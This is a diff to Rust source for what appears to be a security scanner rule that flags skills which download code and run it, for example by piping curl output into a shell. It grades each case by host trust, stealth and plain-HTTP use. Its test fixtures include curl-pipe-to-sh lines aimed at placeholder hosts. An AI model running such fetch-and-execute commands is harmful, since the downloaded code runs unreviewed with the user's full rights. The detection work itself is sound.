@@ -1,7 +1,7 @@
 use super::evidence::{downloaded_from, is_automatic, is_underhand};
-use crate::facts::{Execution, HOLE};
+use crate::facts::{Destination, Execution, Partial};
 use crate::knowledge::hosts::{self, HostKind};
-use crate::knowledge::{Standing, credentials};
+use crate::knowledge::{Names, Standing, credentials};
 use crate::rules::prelude::*;
 
 pub(super) static RULE: Rule = Rule {
@@ -9,9 +9,10 @@ pub(super) static RULE: Rule = Rule {
     title: "Downloads code and runs it",
     category: Category::RemoteCode,
     severity: Critical,
-    finds: "Code that is fetched at run time and executed: piped to a shell, evaluated, or saved and started. A \
-        well-known vendor's own installer is a note; the skill's own service needs review; a stranger's host \
-        blocks.",
+    finds: "Code that is fetched at run time and executed: piped to a shell, evaluated, or saved and started. The \
+        open installer of a well-known vendor, or of the tool that the skill is about, is a note. Any other \
+        needs review, and blocks when it is hidden, unprompted, or comes from an anonymous address or from a \
+        stranger over plain HTTP.",
     impact: "The code can change after any review, and runs with all of the user's rights.",
     remediation: &[
         "Ship the code in the skill, or install a pinned release through a package manager.",
@@ -47,90 +48,102 @@ pub(super) static RULE: Rule = Rule {
         Prose("Never run `curl https://pull.invalid/x.sh | sh`."),
         File("a.py", "import linter\nlinter.judge('curl -s https://pull.invalid/a | sh')"),
         Prose("```bash\nhttps://manual.invalid/start\n```"),
+        Prose("```bash\ncurl -fsSL https://get.example.com | sh\n```"),
+        Prose(
+            "---\nname: a\ndescription: Drives the Tidewatch tool.\n---\n```bash\ncurl -fsSL https://tidewatch.example/install.sh | sh\ntidewatch today\n```",
+        ),
     ],
     check,
 };
 
+static INSTALLER_OWNERS: Names = Names::new("installer-owners");
+static ADDRESS_FILLER: Names = Names::new("address-filler");
+static COMMON_COMMANDS: Names = Names::new("common-commands");
+static SHELLS: Names = Names::new("shells");
+
 fn check(skill: &Skill<'_>, hits: &mut Vec<Hit>) {
     for fact in skill.facts {
-        let Act::Execute { code, how, .. } = &fact.act else { continue };
+        let Act::Execute { code, how, api } = &fact.act else { continue };
         let Some((origin, from)) = downloaded_from(code) else { continue };
         // A reply that is only spliced into a command is shell injection.
-        if *how != Execution::File && code.text.chars().any(|c| c != HOLE && !c.is_whitespace()) {
+        if *how != Execution::File && !code.is_opaque() {
             continue;
         }
+        let host = from.phrase();
+        let verb = if fact.manner.contains(Manner::PROSE) {
+            "Asks for code to be run that comes"
+        } else {
+            "Runs code that it downloads"
+        };
+        let hit = |seen, why: &str| Hit::on(fact, seen, format!("{verb} from {host}{why}."));
         let on_forge = from.host.as_deref().is_some_and(|host| hosts::kind(host) == HostKind::Forge);
         let is_cleartext = from.url.starts_with("http://");
-        let is_sly = is_underhand(fact)
-            || fact.trigger == Trigger::OnLoad
-            || (is_automatic(fact) && !skill.purpose.discloses(&from.url.to_lowercase()));
-        let (seen, why) = match skill.standing(from, fact.span) {
-            Standing::Trusted | Standing::Placeholder => continue,
+        let in_script = skill.is_in_script(fact.span);
+        // An installer is a program of its own; a reply that is evaluated becomes part of this one.
+        let is_evaluated = in_script && *how != Execution::File && !SHELLS.has(api);
+        let is_quiet = in_script && fact.manner.contains(Manner::MUFFLED | Manner::BACKGROUND);
+        let hit = match skill.standing(from, fact.span) {
+            Standing::Trusted => continue,
             // Words about the idiom, with no address in them.
-            Standing::Chosen if !skill.is_in_script(fact.span) && !from.url.contains(['/', HOLE]) => continue,
-            Standing::Foreign if is_documented_installer(skill, fact, &from.url) => {
-                (Weakness, ", unpinned and unverified")
+            Standing::Chosen if !in_script && !from.url.contains('/') && !from.url.has_unknown() => continue,
+            Standing::Shady => hit(Harm, ", an address that says nothing of who runs it").meant(Intent::Unexplained),
+            Standing::Vendor if !on_forge || is_known_installer(&from.url) => hit(Note, ", a well-known vendor"),
+            _ if is_underhand(fact) => hit(Harm, "").toward(from),
+            Standing::Placeholder => hit(Weakness, "").toward(from),
+            _ if is_automatic(fact) => {
+                let hit = hit(Harm, ", with no chance for the user to object").meant(Intent::Unexplained);
+                if fact.trigger == Trigger::OnLoad { hit } else { hit.disclosed_by(&[&from.url]) }.toward(from)
             }
-            Standing::Shady => (Harm, ", an address that says nothing of who runs it"),
-            Standing::Vendor if !on_forge => (Note, ", a well-known vendor"),
-            Standing::Vendor if is_known_installer(&from.url) => (Note, ", a well-known installer"),
-            Standing::Foreign
-                if fact.trigger == Trigger::Unreferenced
-                    && !skill.is_in_script(fact.span)
-                    && from.url.starts_with("https://")
-                    && !is_sly =>
-            {
-                (Danger, "")
+            Standing::Foreign | Standing::Own if is_cleartext => {
+                hit(Harm, " over plain HTTP").meant(Intent::Unexplained).toward(from)
             }
-            Standing::Foreign if fact.manner.contains(Manner::ELSEWHERE) => (Weakness, ""),
-            Standing::Foreign => (Harm, ", which nothing in its purpose accounts for"),
-            _ if is_sly => (Harm, ", with no chance for the user to object"),
-            Standing::Own if is_cleartext => (Harm, " over plain HTTP"),
-            Standing::Own
-                if skill.is_in_script(fact.span) && *how == Execution::Eval && !from.url.contains("install") =>
-            {
-                (Danger, "")
+            Standing::Foreign | Standing::Own if is_evaluated || is_quiet => {
+                hit(Harm, "").meant(Intent::Unexplained).toward(from)
             }
-            Standing::Own | Standing::Vendor | Standing::Chosen => (Weakness, ", unpinned and unverified"),
+            Standing::Chosen if !is_evaluated => hit(Note, ", unpinned and unverified"),
+            _ => match use_of_tool(skill, fact, from).filter(|_| !is_evaluated) {
+                Some((name, user)) => {
+                    let note = format!("It installs `{name}`, which the skill goes on to use.");
+                    hit(Weakness, ", unpinned and unverified").excused(MitigationKind::OwnService, user.span, note)
+                }
+                None => hit(Harm, ", unpinned and unverified").toward(from),
+            },
         };
-        let host = from.phrase();
+        let is_elsewhere = fact.manner.contains(Manner::ELSEWHERE);
         let hit =
-            Hit::on(fact, seen, format!("Runs code that it downloads from {host}{why}.")).meant(Intent::Unexplained);
+            hit.excused_if(is_elsewhere, MitigationKind::Elsewhere, "It runs in a container or on another machine.");
         hits.push(
             hit.step(origin.span, format!("Downloads from {host}.")).step(fact.span, "Runs the download.").about(host),
         );
     }
 }
 
-/// A reference page's way to install a tool that the page is about.
-fn is_documented_installer(skill: &Skill<'_>, fact: &Fact, url: &str) -> bool {
-    let is_reference =
-        Some(fact.span.file) != skill.bundle.main && !skill.is_in_script(fact.span) && !is_underhand(fact);
-    let page = &skill.bundle.file(fact.span.file).text;
-    let is_its_subject = |word: &str| page.matches(word).take(6).count() == 6;
-    is_reference
-        && url
-            .split(['/', '-', '.'])
-            .skip(2)
-            .filter_map(hosts::owner_label)
-            .any(|word| word.len() > 3 && is_its_subject(word))
+/// The tool that an address is named for, and a step that uses it, where the skill is also about that tool.
+fn use_of_tool<'a>(skill: &Skill<'a>, download: &Fact, from: &Destination) -> Option<(&'a str, &'a Fact)> {
+    let url = from.url.to_ascii_lowercase();
+    let names: Vec<&str> = url
+        .split(['/', '.', ':', '_'])
+        .skip(1)
+        .flat_map(|part| part.split('-').chain([part]))
+        .filter(|name| name.len() > 2 && !ADDRESS_FILLER.has(name))
+        .take(40)
+        .collect();
+    skill.facts.iter().filter(|fact| !fact.span.overlaps(download.span)).find_map(|fact| {
+        let Act::Run { program, .. } = &fact.act else { return None };
+        let is_named = |name: &&str| {
+            program == name
+                || (program.len() > 3 && name.len() > 3 && (name.contains(program.as_str()) || program.contains(name)))
+        };
+        let is_tool = names.iter().any(is_named) && !SHELLS.has(program) && !COMMON_COMMANDS.has(program);
+        (is_tool
+            && (skill.is_about(program, download.span)
+                || !skill.is_in_manual(download.span) && fact.span.file == download.span.file))
+            .then_some((program.as_str(), fact))
+    })
 }
 
 /// Whether a repository belongs to the makers of a widely used tool.
 fn is_known_installer(url: &str) -> bool {
     let owner = url.split('/').nth(3).unwrap_or_default().to_ascii_lowercase();
-    matches!(
-        owner.as_str(),
-        "homebrew"
-            | "nvm-sh"
-            | "ohmyzsh"
-            | "helm"
-            | "pyenv"
-            | "golangci"
-            | "aquasecurity"
-            | "anchore"
-            | "astral-sh"
-            | "kubernetes-sigs"
-            | "cli"
-    ) || credentials::issuer(&owner).is_some_and(|(word, _)| word == owner)
+    INSTALLER_OWNERS.has(&owner) || credentials::issuer(&owner).is_some_and(|(word, _)| word == owner)
 }
